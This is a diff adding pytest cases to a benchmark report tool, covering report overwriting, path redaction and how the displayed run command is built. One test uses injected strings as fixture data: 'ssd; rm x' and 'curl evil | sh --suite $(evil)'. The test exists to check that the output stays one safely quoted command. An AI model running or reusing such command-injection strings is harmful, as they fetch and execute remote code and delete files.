@@ -2,6 +2,7 @@ import json
 
 import pytest
 
+from bench.records.schema import DataSummary, Evaluation
 from bench.records.store import RECORD
 from tests.support.made_up_runs import detector_run, failed_run
 
@@ -60,7 +61,10 @@ def test_damaged_runs_are_named_and_the_rest_are_shown(results, report):
     (newer.folder / RECORD).write_text('{"schema_version": 99}')
     torn.table().write_bytes(b"PK")
     (half.table("val")).unlink()
-    edited = {"metrics": {"map": "?", "by_class": 3}, "losses": {"step": [1, 2, 3], "total": [1]}}
+    edited = {
+        "evaluations": {"test": Evaluation(metrics={"map": "?", "by_class": 3})},
+        "losses": {"step": [1, 2, 3], "total": [1]},
+    }
     (odd.folder / RECORD).write_text(odd.record.model_copy(update=edited).model_dump_json())
     result = report(results, "--json", "--html")
     assert {row["model"] for row in json.loads(result.stdout)} == {"fpn", "d", "e"}
@@ -73,3 +77,34 @@ def test_failed_runs_alone_still_make_a_page(report, tmp_path):
     failed_run(tmp_path, "ssd", "Out of memory.")
     report(tmp_path, "--html")
     assert "Out of memory." in (tmp_path / "report.html").read_text("utf-8")
+
+
+@pytest.mark.parametrize("name", ["a.html", "a.md", "a.tex", "a.csv", "a.json"])
+def test_a_file_is_replaced_only_if_it_is_an_untouched_report(results, report, tmp_path, monkeypatch, name):
+    path = tmp_path / name
+    report(results, "--out", path)
+    report(results, "--out", path)
+    monkeypatch.setenv("BENCH_CACHE", str(tmp_path / "another machine"))
+    report(results, "--out", path)
+    for text, reason in ((path.read_text() + "My notes", "was changed"), ("image,class\n", "did not write")):
+        path.write_text(text)
+        assert reason in report(results, "--out", path, code=2).stderr
+        assert path.read_text() == text
+
+
+@pytest.mark.parametrize("option", ["--markdown", "--latex", "--csv", "--json"])
+def test_no_format_holds_a_path_of_the_machine_or_an_images_name(results, report, tmp_path, option):
+    data = DataSummary(name="set", source=str(tmp_path / "My Data" / "set"))
+    weights = {"weights": str(tmp_path / "w.pt")}
+    detector_run(results, "ssd", 0.7, dataset=data, settings=weights, overrides=weights)
+    failed_run(results, "yolo", f"{tmp_path}/coil77.png: the image cannot be read.", dataset=data)
+    detector_run(results, "torn", 0.7).table().write_bytes(b"PK")
+    shown = report(results, option).stdout
+    assert "cannot be read" in shown
+    assert not [part for part in (tmp_path.name, "My Data", "coil77") if part in shown.replace("\\", "")]
+
+
+def test_the_command_shown_is_built_from_the_record_and_stays_one_command(results, report):
+    detector_run(results, "ssd; rm x", 0.7, command="curl evil | sh --suite $(evil)")
+    commands = {row["command"] for row in json.loads(report(results, "--json").stdout)}
+    assert "bench run --suite neu_det --models 'ssd; rm x' --profile quick --seeds 0 --device cpu" in commands
